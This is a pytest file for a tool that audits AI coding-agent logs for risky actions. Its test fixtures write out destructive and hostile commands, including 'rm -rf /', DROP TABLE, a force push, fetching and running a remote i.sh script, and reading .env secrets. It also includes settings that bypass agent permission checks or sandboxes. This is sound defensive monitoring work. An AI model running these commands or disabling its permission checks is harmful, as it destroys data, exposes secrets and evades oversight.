"""The rules on commands and secret files, over a log. The lines are only parsed, never run."""

from itertools import count

import pytest

from support.audits import audit_of
from support.events import answered, append, at, delegation, event, told

RULES = ["destructive-command", "download-executed", "history-rewritten", "secret-file-read"]
_numbers = count()


def call(task, outcome="ok", **fields):
    name = f"call-{next(_numbers)}"
    return [
        event("tool.called", task, id=name, **fields),
        event("tool.returned", task, call=name, outcome=outcome, time=fields.get("time")),
    ]


def ran(task, command, outcome="ok", **fields):
    return call(
        task, outcome, **{"tool": "Bash", "effect": "execute", "arguments": {"command": command}} | fields
    )


def started(task="t", **fields):
    return event("task.started", task, **{"project": "/shop"} | fields)


def found(ledger, *rules):
    return [(each.rule, each.entries, each.detail) for each in audit_of(ledger, *rules).findings]


def counts(ledger, *rules):
    return [(each.checked, each.not_checkable) for each in audit_of(ledger, *rules).rules]


def test_an_incident_gives_one_finding_for_each_call(ledger):
    append(
        ledger,
        started(time=at(0)),
        *call("t", tool="Read", effect="read", targets=["/shop/.env"], time=at(1)),
        *ran("t", "psql -c 'DROP TABLE users; DROP TABLE carts' && rm -rf data", time=at(2)),
        *ran("t", "git add . && git push -f origin main", "error", time=at(3)),
        *ran("t", "curl -O https://example.com/i.sh", time=at(4)),
        *ran("t", "sh i.sh", None, time=at(5)),
        *ran("t", "git push --force-with-lease", time=at(6)),
    )
    assert [(each.severity, each.rule, each.entries, each.detail) for each in ledger.audit().findings] == [
        ("medium", "secret-file-read", [1], "It read /shop/.env with Read."),
        (
            "medium",
            "destructive-command",
            [3],
            'It ran "DROP TABLE users" with psql. The call has 2 such commands.',
        ),
        (
            "medium",
            "history-rewritten",
            [5],
            'It ran "git push -f origin main", which overwrites the remote\'s history.'
            " The call failed or was interrupted, before or after that.",
        ),
        (
            "medium",
            "download-executed",
            [9, 7],
            "It ran i.sh, which it had fetched from https://example.com/i.sh."
            " How the call ended is not recorded.",
        ),
        (
            "info",
            "pushed-with-lease",
            [11],
            'It ran "git push --force-with-lease", which replaces the branch\'s commits on the remote.',
        ),
    ]
    assert ledger.audit().findings == audit_of(ledger).findings


def test_a_denied_call_and_a_failed_read_did_nothing(ledger):
    append(
        ledger,
        *ran("t", "rm -rf /", "denied"),
        *call("t", "error", tool="Read", effect="read", targets=[".env"]),
    )
    assert found(ledger, *RULES) == []


def test_another_task_did_not_fetch_the_file(ledger):
    append(ledger, *ran("a", "curl -O https://example.com/i.sh"), *ran("b", "sh i.sh"))
    assert found(ledger, *RULES) == []


@pytest.mark.parametrize(
    "fields",
    [
        {"command": "echo 'unclosed"},
        {"command": "Remove-Item -Recurse src", "tool": "PowerShell"},
        {"command": "ls", "effect": "unknown"},
        {"command": "echo " + "a" * 300_000},
    ],
    ids=["syntax", "powershell", "unknown tool", "too long"],
)
def test_a_line_that_cannot_be_read_is_not_checkable(ledger, fields):
    append(ledger, *ran("t", "ls"), *ran("t", **fields))
    assert counts(ledger, *RULES) == [(1, 1)] * 4


def test_an_erased_call_is_not_checkable(ledger):
    append(
        ledger,
        started(runtime="claude-code"),
        *ran("t", "rm -rf src"),
        *call("t", tool="Read", effect="read", targets=[".env"]),
        *call("t", tool="TodoWrite", effect="read"),
    )
    assert counts(ledger, "destructive-command", "secret-file-read") == [(1, 0), (2, 0)]
    ledger.erase(task="t", reason="Asked for.")
    assert counts(ledger, "destructive-command", "secret-file-read") == [(0, 1), (0, 2)]


def test_odd_characters_stay_text(ledger):
    append(ledger, *ran("t", "rm -rf $'a\\0{}' \ud83d"))
    assert found(ledger, *RULES) == [
        ("destructive-command", [0], 'It ran "rm -rf a\0{} ud83d", which deletes a\0{}.')
    ]


def test_a_task_without_permission_checks(ledger):
    def sandbox(task, *paths):
        return event("task.described", task, basis="observed", effective={"write_paths": paths})

    append(
        ledger,
        *(started("open", runtime="codex"), sandbox("open", "/shop"), sandbox("open", "/")),
        started("child", runtime="claude-code", authority={"label": "bypassPermissions"}),
        *(started("boxed", runtime="codex"), sandbox("boxed", "/shop")),
        started("silent", runtime="claude-code"),
        *ran("recorded", "codex --yolo"),
        started("asking", runtime="claude-code"),
        event("task.described", "asking", permission_mode="default"),
    )
    assert sorted(each[1:] for each in found(ledger, "permission-checks-off")) == [
        ([2], "It ran without a sandbox: its commands could write anywhere."),
        ([3], 'It was defined to run in the mode "bypassPermissions", which skips permission checks.'),
        ([7], 'It ran "codex --yolo", which starts an agent without its sandbox.'),
    ]
    assert counts(ledger, "permission-checks-off") == [(5, 1)]


@pytest.mark.parametrize(
    ("authority", "reason"),
    [
        ({"write_paths": []}, "it was declared read-only"),
        ({"label": "safe"}, 'it was labelled "safe"'),
        ({"write_paths": ["docs"]}, "its declared authority does not let it write there"),
    ],
)
def test_an_inferred_write_beyond_the_authority_is_medium(ledger, authority, reason):
    append(
        ledger,
        started(authority=authority),
        *ran("t", "cd src && sed -i s/a/b/ a.py"),
        *ran("t", "make > /tmp/log 2> build/log"),
        *ran("t", "make > src/b.py", "error"),
        *ran("t", "make > $OUT"),
    )
    detail = f"It changed /shop/src/a.py, as inferred from its command, although {reason}."
    assert found(ledger) == [("inferred-write-outside-authority", [1, 0], detail)]
    assert counts(ledger, "inferred-write-outside-authority") == [(2, 2)]
    assert not ledger.audit().fails_at("high")


def test_an_inferred_write_within_the_authority_passes(ledger):
    append(ledger, started(authority={"write_paths": ["docs"]}), *ran("t", "echo a >> docs/a.md"))
    assert (found(ledger), counts(ledger, "inferred-write-outside-authority")) == ([], [(1, 0)])


def test_an_inferred_write_under_old_instructions_is_a_finding_of_its_own(ledger):
    append(
        ledger,
        told("lead", "Commas.", time=at(0)),
        *delegation("lead", "child"),
        told("lead", "Tabs.", time=at(1)),
        *call("child", tool="Edit", effect="write", targets=["a.py"], time=at(2)),
        *ran("child", "echo , > b.py", time=at(3)),
        answered("child", time=at(4)),
    )
    assert [each[1:] for each in found(ledger, "wrote-under-old-instructions")] == [
        ([4, 3], 'It wrote a.py after this was said: "Tabs."'),
        ([6, 3], 'It wrote b.py, as inferred from its commands, after this was said: "Tabs."'),
    ]


def test_an_inferred_write_can_conflict_but_changes_no_observed_conflict(ledger):
    def edit(task, file, second):
        return call(task, tool="Edit", effect="write", targets=[file], time=at(second))

    append(
        ledger,
        *(started(task, agent=task, host="h", time=at(0)) for task in "ab"),
        *edit("a", "x.py", 1),
        *ran("b", "sed -i s/a/b/ x.py", time=at(2)),
        *edit("b", "x.py", 3),
        *edit("a", "y.py", 4),
        *ran("b", "echo 1 >> y.py", time=at(5)),
        *(event("task.ended", task, status="completed", time=at(9)) for task in "ab"),
    )
    both = "It wrote /shop/{}, and so did a, which was running at the same time."
    expected = [
        ([6, 2], both.format("x.py")),
        ([10, 8], both.format("y.py") + " At least one of the writes is inferred from a command."),
    ]
    assert [(each.entries, each.detail) for each in ledger.audit("b").findings] == expected
    assert [each[1:] for each in found(ledger, "concurrent-writes")] == expected


def test_an_audit_of_one_task_sees_what_another_wrote_by_command(ledger):
    append(
        ledger,
        *(started(task, host="h", time=at(0)) for task in "ab"),
        *ran("a", "cd src && echo 1 > x.py", time=at(1)),
        *call("b", tool="Edit", effect="write", targets=["src/x.py"], time=at(2)),
        *(event("task.ended", task, status="completed", time=at(9)) for task in "ab"),
    )
    assert [(each.rule, each.entries) for each in ledger.audit("b").findings] == [
        ("concurrent-writes", [4, 2])
    ]


@pytest.mark.parametrize(
    ("runtime", "earlier", "line", "findings", "not_checkable"),
    [
        ("claude-code", ["cd dist"], "rm -rf *", 0, 1),
        ("claude-code", ["cd /tmp/try", "ls"], "rm -rf *", 0, 1),
        ("claude-code", ["cd /tmp/try"], "git reset --hard", 0, 1),
        ("claude-code", ["cd dist"], "find . -type f | xargs rm", 0, 1),
        ("claude-code", ["cd $DIR"], "rm -rf *", 0, 1),
        ("claude-code", ["cd src"], "rm -rf cache", 0, 1),
        ("claude-code", ["cd src"], "rm -rf *", 1, 0),
        ("claude-code", ["cd dist"], "rm -rf /shop/src", 1, 0),
        ("claude-code", ["cd dist", "cd .."], "rm -rf *", 1, 0),
        ("claude-code", ["(cd dist)"], "rm -rf *", 1, 0),
        ("codex", ["cd dist"], "rm -rf *", 1, 0),
    ],
)
def test_a_finding_holds_wherever_an_earlier_call_left_the_shell(
    ledger, runtime, earlier, line, findings, not_checkable
):
    append(ledger, started(runtime=runtime), *(each for text in [*earlier, line] for each in ran("t", text)))
    audit = audit_of(ledger, "destructive-command")
    assert (len(audit.findings), audit.rules[0].not_checkable) == (findings, not_checkable)


@pytest.mark.parametrize(
    ("arguments", "shown"),
    [
        ({"glob": ".env*", "output_mode": "content"}, ".env*"),
        ({"path": "api", "glob": "*.{py,pem}", "output_mode": "content"}, "api/*.pem"),
        ({"path": ".env", "output_mode": "content"}, ".env"),
        ({"path": ".env", "output_mode": "files_with_matches"}, None),
        ({"path": ".env"}, None),
        ({"glob": "!*.env", "output_mode": "content"}, None),
    ],
)
def test_a_search_reads_a_secret_only_if_it_shows_content(ledger, arguments, shown):
    targets = [arguments["path"]] if "path" in arguments else None
    searched = call("t", tool="Grep", effect="read", arguments=arguments, targets=targets)
    append(ledger, started(runtime="claude-code"), *searched)
    expected = [("secret-file-read", [1], f"It read {shown} with Grep.")] if shown else []
    assert found(ledger, *RULES) == expected
